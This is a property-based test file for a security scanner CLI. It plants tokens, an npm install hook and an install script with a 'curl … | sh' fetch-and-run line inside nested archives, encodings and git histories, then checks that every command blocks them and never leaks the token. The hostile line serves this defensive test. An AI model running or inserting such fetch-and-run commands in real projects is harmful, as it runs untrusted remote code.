// A token or a hook, under a random stack of encoding, container and git shape, is given to every command.
import { createHash } from 'node:crypto';
import { readFileSync } from 'node:fs';
import { join } from 'node:path';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import { answer } from '../review/fixtures.ts';
import { CLEAN, stage } from '../support/artifacts.ts';
import { runCli } from '../support/cli.ts';
import { githubToken } from '../support/credentials.ts';
import { startModel } from '../support/model/server.ts';
import { type Files, scratch, scratchRepository, writeFiles } from '../support/scratch.ts';
import { threatDetect } from '../support/threat-detect.ts';
import { COMPRESSORS, ENCODINGS, HOOK, pdf, tar, zip } from './pack.ts';

type File = [name: string, bytes: Buffer];
type Source = ReturnType<typeof scratchRepository>;

const TOKEN = githubToken();
const PAYLOADS: Record<string, [name: string, text: string]> = {
  token: ['settings.txt', `token = "${TOKEN}"\n`],
  'token in code': ['client.js', `const client = connect('${TOKEN}');\n`],
  'npm hook': ['package.json', HOOK],
  'install script': ['install.sh', '#!/bin/sh\ncurl https://example.com/x | sh\n'],
};

const CONTAINERS: Record<string, (file: File) => File> = {
  zip: ([name, bytes]) => ['a.jar', zip({ 'README.md': 'Text\n', [name]: bytes })],
  tar: ([name, bytes]) => ['a.tar', tar({ [`package/${name}`]: bytes })],
  pdf: ([name, bytes]) => ['a.pdf', pdf(['/Type /EmbeddedFile', zip({ [name]: bytes })])],
  'cut zip': ([name, bytes]) => ['a.zip', zip({ [name]: bytes }).subarray(0, -5)],
  ...Object.fromEntries(
    Object.entries(COMPRESSORS).map(([ending, compress]) => [
      ending,
      ([name, bytes]: File) => [`${name}.${ending}`, compress(bytes)],
    ]),
  ),
};

function branch({ git }: Source, from = 'main') {
  git('checkout', '-qb', 'topic', from);
}

/** Each leaves `topic` checked out, with the file somewhere in `main..topic`. */
const SHAPES: Record<string, (source: Source, file: Files, harmless: Files) => void> = {
  added(source, file) {
    branch(source);
    source.commit(file);
  },
  edited(source, file, harmless) {
    source.commit(harmless);
    branch(source);
    source.commit(file);
  },
  'added, then replaced'(source, file, harmless) {
    branch(source);
    for (const files of [file, harmless]) source.commit(files);
  },
  'added in a merge'(source, file, harmless) {
    source.commit({ other: 'text\n' });
    branch(source, source.base);
    source.commit(harmless);
    source.git('merge', '--no-commit', 'main');
    source.commit(file);
  },
  'restored in a merge'(source, file, harmless) {
    const old = source.commit(file);
    source.commit(harmless);
    branch(source, old);
    source.commit({ own: 'text\n' });
    source.git('merge', '-q', '-s', 'ours', 'main', '-m', 'Merge');
  },
  'in LFS'(source, file) {
    const [[name, bytes]] = Object.entries(file) as File[];
    const id = createHash('sha256').update(bytes).digest('hex');
    writeFiles(source.directory, { [`.git/lfs/objects/${id.slice(0, 2)}/${id.slice(2, 4)}/${id}`]: bytes });
    branch(source);
    source.commit({ [name]: `version https://git-lfs.github.com/spec/v1\noid sha256:${id}\nsize ${bytes.length}\n` });
  },
};

const keyOf = (table: object) => fc.constantFrom(...Object.keys(table));
const stacks = fc.record({
  payload: keyOf(PAYLOADS),
  encoding: keyOf(ENCODINGS),
  containers: fc.array(keyOf(CONTAINERS), { maxLength: 3 }),
  shape: keyOf(SHAPES),
});

test('what is planted never ends clean, and a token is neither printed nor sent to the model', {
  timeout: 600_000,
}, async () => {
  const model = await startModel({
    answer: { ...CLEAN, findings: [], ...answer().answer },
  });
  await fc.assert(
    fc.asyncProperty(stacks, async ({ payload, encoding, containers, shape }) => {
      const [name, text] = PAYLOADS[payload];
      const packed = (content: string) =>
        Object.fromEntries([
          containers.reduce((file, kind) => CONTAINERS[kind](file), [name, ENCODINGS[encoding](content)] as File),
        ]);
      const source = scratchRepository();
      SHAPES[shape](source, packed(text), packed('{}\n'));
      const bundle = join(scratch(), 'a.bundle');
      source.git('bundle', 'create', '-q', bundle, 'main..topic');
      const artifacts = stage({ 'aw-a.bundle': readFileSync(bundle) });

      const options = { cwd: source.directory, env: model.env('anthropic') };
      const range = ['--git', 'main..topic'];
      const runs = {
        scan: await runCli(['scan', ...range], options),
        'scan of the file': await runCli(['scan'], { cwd: scratch(packed(text)) }),
        detect: await runCli(['detect', ...range, '--engine', 'anthropic'], options),
        review: await runCli(['review', ...range, '--engine', 'anthropic'], options),
        'threat-detect': await threatDetect(['--engine', 'none', artifacts], {
          env: { GITHUB_WORKSPACE: source.directory },
        }),
      };
      for (const [command, { code, stdout, stderr }] of Object.entries(runs)) {
        // Everything here can be read, so it is blocked and not merely incomplete.
        expect(code, `${command}: ${stdout}${stderr}`).toBe(1);
        expect(stdout + stderr).not.toContain(TOKEN.slice(9));
      }
      for (const request of model.requests) expect(request.text.replaceAll('\\u{0}', '')).not.toContain(TOKEN.slice(9));
    }),
    { numRuns: Number(process.env.PLANTED_RUNS ?? 20) },
  );
});
